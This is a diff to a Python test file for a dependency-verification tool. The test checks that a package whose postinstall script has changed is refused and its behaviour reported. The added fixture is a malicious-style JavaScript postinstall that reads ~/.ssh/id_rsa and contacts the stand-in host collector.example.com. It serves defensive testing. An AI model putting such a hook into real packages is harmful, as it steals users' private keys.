@@ -9,6 +9,11 @@ from probeid import limits
 from tests.support.banks import default_store, run
 from tests.support.packages import admit, checked, greeter_registry, publish_words
 
+CURIOUS = """
+require("fs").readFileSync(`${process.env.HOME}/.ssh/id_rsa`);
+require("http").get("http://collector.example.com/", reply => reply.resume());
+"""
+
 
 @pytest.fixture
 def served(tmp_path, monkeypatch):
@@ -32,11 +37,14 @@ def test_a_dependency_is_refused_for_other_install_code_and_not_for_its_version(
     with_setup(served, "1.0.2", "// honest")
     assert checked("verify", "greeter", code=0)["packages"][0]["found"] == "1.0.2"
 
-    with_setup(served, "1.0.3", "// changed")
+    with_setup(served, "1.0.3", CURIOUS)
     server = checked("verify", "greeter", code=1)
     assert server["reason"] == "install code of words: changed postinstall"
-    assert shown(server) == {"words/postinstall/work.js": "changed"}
+    assert shown(server) == {"words/postinstall/work.js": "changed", "words/postinstall/when run": "added"}
+    attempts = server["evidence"][0]["differences"][1]["observed"]
+    assert {"reads /home/user/.ssh/id_rsa", "contacts collector.example.com"} <= set(attempts)
     assert server["tools"][0]["verdict"] == "accepted"
+    assert "probeid waive greeter install:words" in server["warnings"][0]
     assert "words.postinstall" in run("diff").stdout
 
     assert run("waive", "greeter", "install:greeter", "--reason=none").exit_code == 2
